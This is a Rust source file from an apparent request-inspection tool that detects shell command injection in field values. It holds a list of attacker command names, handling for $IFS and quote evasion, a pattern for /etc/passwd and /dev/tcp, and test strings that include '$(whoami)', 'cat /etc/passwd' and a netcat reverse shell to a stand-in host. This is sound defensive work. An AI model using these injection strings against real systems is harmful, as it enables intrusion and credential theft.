//! Finds a shell command after a separator. Words are read as a shell would read them, so quotes and `$IFS` hide nothing.

use std::sync::LazyLock;

use regex::bytes::Regex;

use super::budget::Budget;
use super::patterns::compile;
use super::{Reason, is_plain_value};

/// How much is read after each separator.
const MAX_COMMAND_LENGTH: usize = 96;
/// The longest name in `evidence_for`, with its folder.
const MAX_NAME_LENGTH: usize = 24;
/// How far around a span of backticks words are looked for.
const PROSE_WINDOW: usize = 40;

/// What must come with a command's name for it to count. Many names are also English words.
#[derive(Clone, Copy, PartialEq)]
enum Evidence {
    Name,
    ArgumentOrEnd,
    /// A flag, a path, or the name of a file or a host.
    Argument,
    /// A flag or a path. Prose has "more example.com".
    ShellArgument,
    Number,
}

/// Where a short command with no argument counts. A user agent has `; id;` for Indonesian.
#[derive(Clone, Copy, PartialEq)]
enum Bare {
    Never,
    AtTheEnd,
    Anywhere,
}

#[rustfmt::skip]
fn evidence_for(name: &[u8]) -> Option<Evidence> {
    Some(match name {
        b"whoami" | b"uname" | b"ifconfig" | b"ipconfig" | b"netstat" | b"nslookup" | b"systeminfo" | b"certutil"
        | b"mkfifo" | b"cmd.exe" | b"powershell.exe" => Evidence::Name,
        b"id" | b"ls" | b"pwd" | b"sh" | b"bash" | b"zsh" | b"dir" | b"env" => Evidence::ArgumentOrEnd,
        b"cat" | b"tac" | b"ping" | b"curl" | b"wget" | b"nc" | b"ncat" | b"netcat" | b"telnet" | b"socat" | b"rm" | b"cp"
        | b"mv" | b"chmod" | b"chown" | b"grep" | b"awk" | b"sed" | b"dig" | b"python" | b"python2" | b"python3" | b"perl"
        | b"powershell" | b"cmd" | b"base64" | b"busybox" | b"sudo" => Evidence::Argument,
        b"head" | b"tail" | b"more" | b"less" | b"type" | b"echo" | b"printf" | b"touch" | b"find" | b"ps" | b"kill"
        | b"php" | b"ruby" | b"node" => Evidence::ShellArgument,
        b"sleep" => Evidence::Number,
        _ => return None,
    })
}

/// The positions of the bytes that can start a command, in order.
fn separators(value: &[u8]) -> impl Iterator<Item = usize> {
    let mut operators = memchr::memchr3_iter(b';', b'|', b'&', value).peekable();
    let mut lines = memchr::memchr2_iter(b'\n', b'\r', value).peekable();
    let mut substitutions = memchr::memchr2_iter(b'`', b'(', value).peekable();
    std::iter::from_fn(move || {
        let at = *[operators.peek(), lines.peek(), substitutions.peek()].into_iter().flatten().min()?;
        operators.next_if_eq(&at).or_else(|| lines.next_if_eq(&at)).or_else(|| substitutions.next_if_eq(&at))
    })
}

/// `field` is the name of the field that holds the value.
pub fn find(value: &[u8], field: &[u8], budget: &mut Budget) -> Option<Reason> {
    let mut words = Words::default();
    if value.starts_with(b"/bin/") && words.is_command(value, || Bare::Never, budget) {
        return Some("shell command");
    }
    let mut code_end = 0;
    for at in separators(value) {
        budget.spend(2);
        if budget.is_spent() {
            break;
        }
        if at < code_end || value[at] == b'(' && !matches!(value[..at], [.., b'$' | b'<']) {
            continue;
        }
        if value[at] == b'`'
            && let Some(end) = end_of_markdown_code(value, at, budget)
        {
            code_end = end;
        } else if words.is_command(&value[at + 1..], || bare_commands_at(value, at, field), budget) {
            return Some(if b"`(".contains(&value[at]) {
                "shell command substitution"
            } else {
                "shell command after a separator"
            });
        }
    }
    None
}

fn bare_commands_at(value: &[u8], at: usize, field: &[u8]) -> Bare {
    let is_named = |names: &[&str]| {
        let field = field[field.len().saturating_sub(16)..].to_ascii_lowercase();
        names.iter().any(|name| field.ends_with(name.as_bytes()))
    };
    let before = &value[..at];
    let is_words =
        |text: &[u8]| !text.is_empty() && text.iter().all(|byte| byte.is_ascii_alphabetic() || b"_,;|/".contains(byte));
    let follows_password =
        || (8..=MAX_COMMAND_LENGTH).contains(&before.len()) && !before.contains(&b' ') && is_random(before);
    match value[..=at] {
        // A shell runs nothing after a backtick that is never closed.
        [.., b'`'] if follows_password() && !value[at + 1..].contains(&b'`') => Bare::Never,
        [.., b'`' | b'('] => Bare::Anywhere,
        // A line of prose, or a query's next parameter, may well be one word.
        [.., b'\n' | b'\r'] | [.., b'a'..=b'z' | b'0'..=b'9' | b'=', b'&'] => Bare::Never,
        // `name|id` and `name;email;id` list fields. `localhost;id` does not.
        [b'a'..=b'z' | b'A'..=b'Z', ..] if value.len() <= MAX_COMMAND_LENGTH && is_words(value) => {
            let is_pair = before.iter().all(u8::is_ascii_alphabetic)
                || before.ends_with(b"|") && !before[..at - 1].contains(&b'|');
            let is_target = before.starts_with(b"localhost")
                || is_named(&["host", "hostname", "ip", "addr", "address", "domain", "target", "cmd", "command"]);
            let is_list =
                value[at] == b'|' || is_named(&["fields", "columns", "cols", "sort", "order", "select", "keys", "by"]);
            if is_pair && (is_target || !is_list) { Bare::AtTheEnd } else { Bare::Never }
        }
        // A path has no name, and its segments are also looked at one by one.
        [b'/', ..] if field.is_empty() && value.len() <= MAX_COMMAND_LENGTH && is_words(value) => Bare::Never,
        // A random password may end in `;ls`.
        _ if follows_password() => Bare::Never,
        _ => Bare::AtTheEnd,
    }
}

/// Whether text mixes cases and symbols as a generated password does. The attacker's own quotes and operators do not count.
fn is_random(text: &[u8]) -> bool {
    let end = text.iter().rposition(|byte| !b"'\");|&".contains(byte)).map_or(0, |at| at + 1);
    !is_plain_value(&text[..end]) && text.iter().any(u8::is_ascii_uppercase) && text.iter().any(u8::is_ascii_lowercase)
}

/// If the backtick at `start` opens Markdown's code in a sentence, as in "Run `ls` first", gives where that code ends.
/// Code that reads the password file is never taken for Markdown.
fn end_of_markdown_code(value: &[u8], start: usize, budget: &mut Budget) -> Option<usize> {
    static SYSTEM_FILE: LazyLock<Regex> = LazyLock::new(|| compile(r"/etc/(?:passwd|shadow) | /dev/tcp/"));
    let before = &value[..start];
    if before.last().is_some_and(|byte| !byte.is_ascii_whitespace() && byte.is_ascii() && !b"(*_>[".contains(byte)) {
        return None;
    }
    budget.spend(8);
    let is_fence = value[start..].starts_with(b"```");
    let inside = start + if is_fence { 3 } else { 1 };
    let mut ticks = budget.limit(memchr::memchr_iter(b'`', &value[inside..])).map(|at| inside + at);
    let close = ticks.find(|&at| !is_fence || value[at..].starts_with(b"```"))?;
    drop(ticks);
    let end = close + inside - start;
    let (code, after) = (&value[inside..close], &value[end..]);
    let count_words = |text: &[u8]| {
        let words = text
            .split(|byte| byte.is_ascii_whitespace() || b"\"<>".contains(byte))
            .map(|word| word.strip_suffix(b".").unwrap_or(word));
        // A run of non-ASCII letters may be a whole sentence, in a script that has no spaces.
        let weight = |word: &[u8]| match word {
            _ if word.iter().filter(|byte| !byte.is_ascii()).count() >= 6 => 2,
            [first, ..]
                if !first.is_ascii_punctuation()
                    && word.iter().all(|byte| !byte.is_ascii_digit() && !b"./;|&=".contains(byte)) =>
            {
                1
            }
            _ => 0,
        };
        words.map(weight).sum::<usize>()
    };
    let (near_before, near_after) =
        (&before[start.saturating_sub(PROSE_WINDOW)..], &after[..after.len().min(PROSE_WINDOW)]);
    let is_sentence = count_words(near_before) + count_words(near_after) + usize::from(after.starts_with(b".")) >= 2;
    let is_markdown = if is_fence {
        code.contains(&b'\n')
    } else {
        is_sentence && !after.first().is_some_and(u8::is_ascii_alphanumeric)
    };
    (is_markdown && !SYSTEM_FILE.is_match(code)).then_some(end)
}

/// One command line, without the characters that a shell would take out of it.
struct Words {
    line: [u8; MAX_COMMAND_LENGTH],
    length: usize,
}

impl Default for Words {
    fn default() -> Self {
        Self { line: [0; MAX_COMMAND_LENGTH], length: 0 }
    }
}

impl Words {
    /// Whether `text` starts with a command.
    fn is_command(&mut self, text: &[u8], bare: impl FnOnce() -> Bare, budget: &mut Budget) -> bool {
        static ARGUMENT: LazyLock<Regex> = LazyLock::new(|| {
            compile(r"^(?: --?[a-z] | [<>]*\s*(?:/[\w?*]|~/|\.+/|\$[a-z({]) | \d+\.\d+\.\d+\.\d | [a-z]:\w*\s*$)")
        });
        static URL_OR_NAME: LazyLock<Regex> =
            LazyLock::new(|| compile(r"^(?: (?:https?|ftp):// | [\w-]+(?:\.[a-z][\w-]*)+(?:/\S*)?(?:\s\d+)?$ )"));
        // Most separators in prose are followed by a word that is no command, so the name is read first.
        self.read(text, true);
        let path = &self.line[..self.length];
        let name = [&b"/bin/"[..], b"/usr/bin/", b"/sbin/"].iter().find_map(|folder| path.strip_prefix(*folder));
        let (Some(evidence), name_length) = (evidence_for(name.unwrap_or(path)), self.length) else { return false };
        budget.spend(16);
        let rest = self.read(text, false);
        let arguments = self.line[name_length.min(self.length)..self.length].trim_ascii();
        match evidence {
            Evidence::Name => true,
            Evidence::ArgumentOrEnd if arguments.is_empty() => match bare() {
                Bare::AtTheEnd => !rest.iter().take(MAX_COMMAND_LENGTH).any(u8::is_ascii_alphanumeric),
                bare => bare == Bare::Anywhere,
            },
            Evidence::ArgumentOrEnd | Evidence::Argument => {
                let is_one_word = !arguments.is_empty() && !arguments.contains(&b' ') && self.line[name_length] == b' ';
                ARGUMENT.is_match(arguments)
                    || URL_OR_NAME.is_match(arguments)
                    || is_one_word && bare() == Bare::Anywhere
            }
            Evidence::ShellArgument => ARGUMENT.is_match(arguments),
            Evidence::Number => !arguments.is_empty() && arguments.iter().all(u8::is_ascii_digit),
        }
    }

    /// Reads the command at the start of `text`, or only its name, up to the next separator. Gives what follows.
    fn read<'a>(&mut self, mut text: &'a [u8], name_only: bool) -> &'a [u8] {
        self.length = 0;
        let is_braced = text.starts_with(b"{");
        while let [byte, rest @ ..] = text
            && self.length < if name_only { MAX_NAME_LENGTH } else { MAX_COMMAND_LENGTH }
        {
            let spacer = || [&b"{IFS}"[..], b"IFS$9", b"IFS"].iter().find_map(|spacer| rest.strip_prefix(*spacer));
            let after_spacer = (*byte == b'$').then(spacer).flatten();
            text = after_spacer.unwrap_or(rest);
            let kept = match *byte {
                _ if after_spacer.is_some() => b' ',
                b';' | b'|' | b'&' | b'`' | b'\n' | b'\r' | b')' | b'#' => break,
                b'\'' | b'"' | b'\\' | b'^' => continue,
                b'{' if is_braced => continue,
                b',' if is_braced => b' ',
                b'\t' => b' ',
                other => other,
            };
            if kept == b' ' && self.line[..self.length].last().is_none_or(|last| *last == b' ') {
                continue;
            }
            if name_only && matches!(kept, b' ' | b'<' | b'>') {
                break;
            }
            self.line[self.length] = kept;
            self.length += 1;
            if kept == b'(' {
                break;
            }
        }
        text
    }
}

#[cfg(test)]
mod tests {
    use crate::inspection::{Attack, assert_detects};

    #[test]
    fn commands_are_told_from_prose() {
        let hostile = ["a; cat /etc/passwd", "$(whoami)", "`id`", "a | nc -e /bin/sh a.test 1", "a && uname -a"];
        assert_detects(Attack::Shell, &hostile, &["cats & dogs", "Home | Shop", "it costs $5; find out more"]);
    }
}
